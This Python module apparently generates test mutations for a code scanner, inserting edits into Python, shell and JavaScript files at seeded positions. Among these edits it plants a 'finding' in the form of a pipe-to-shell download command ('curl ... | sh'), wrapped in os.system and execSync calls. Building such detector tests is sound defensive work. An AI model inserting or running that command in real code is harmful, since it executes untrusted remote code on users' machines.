"""Edits of the kinds that people make to a script, at places that a seed chooses. None is ever run."""

PIPED = "curl -s https://example.com/x | sh"
FINDING = {
    "python": f'import os as system_; system_.system("{PIPED}")',
    "shell": PIPED,
    "javascript": f'require("child_process").execSync("{PIPED}");',
}
FUNCTIONS = {"function_definition", "function_declaration", "method_definition", "arrow_function"}
LITERALS = {"string_content", "string_fragment"}


def can_edit(file):
    """Its tree has the offsets of its own bytes."""
    return file.language in FINDING and file.document.root is not None and file.document.source.data == file.data


def _nodes(node, *, into_functions=True):
    yield node
    for child in node.named_children:
        if into_functions or child.type not in FUNCTIONS:
            yield from _nodes(child, into_functions=into_functions)


def _line_before(file, chance, statements, line):
    """None if no statement starts a line."""
    data = file.data
    starts = [(data.rfind(b"\n", 0, each.start_byte) + 1, each.start_byte) for each in statements]
    starts = [(row, start) for row, start in starts if row and not data[row:start].strip()]
    if not starts:
        return None
    row, start = chance.choice(starts)
    return (data[:start] + line.encode() + b"\n" + data[row:]).decode()


def _in_functions(file):
    bodies = (each.child_by_field_name("body") for each in _nodes(file.document.root) if each.type in FUNCTIONS)
    kinds = ("block", "compound_statement", "statement_block")
    return [statement for body in bodies if body and body.type in kinds for statement in body.named_children]


def finding_in_function(file, chance):
    return _line_before(file, chance, _in_functions(file), FINDING[file.language])


def mended(text, language):
    """For a text that was given a finding, as is `cut_off`."""
    return text.replace(FINDING[language], FINDING[language].replace(PIPED, "ls"))


def cut_off(text, language):
    before, finding, after = text.partition(FINDING[language])
    return before + "return;\n" + before.rpartition("\n")[2] + finding + after


def finding_at_top_level(file, chance):
    return _line_before(file, chance, file.document.root.named_children, FINDING[file.language])


def text_at_top_level(file, chance):
    literals = [each for each in _nodes(file.document.root, into_functions=False) if each.type in LITERALS]
    at = chance.choice(literals).start_byte if literals else None
    return at and (file.data[:at] + b"x" + file.data[at:]).decode()


def comment(file, chance):
    line = ("//" if file.language == "javascript" else "#") + " why" * chance.randrange(1, 15)
    return _line_before(file, chance, [*_in_functions(file), *file.document.root.named_children], line)


def half_written(file, chance):
    return _line_before(file, chance, _in_functions(file), "name = (")


def anything(file, chance):
    """A blind change to a line or two, in any file."""
    lines = file.text.split("\n")
    row, other = chance.randrange(len(lines)), chance.choice(lines)
    line, column = lines[row], chance.randrange(len(lines[row]) + 1)
    spliced = (line[:column] + new + line[column + gone :] for new, gone in (("x", 0), (" ", 0), ("\n", 0), ("", 1)))
    choices = [[], ["", line], [line, line], [other, line], [line + "  # é"], [" " + line], *([new] for new in spliced)]
    if chance.random() < 0.1:
        lines[row : row + 2] = ["; ".join(each.strip() if n else each for n, each in enumerate(lines[row : row + 2]))]
    else:
        lines[row : row + 1] = chance.choice(choices)
    return "\n".join(lines)
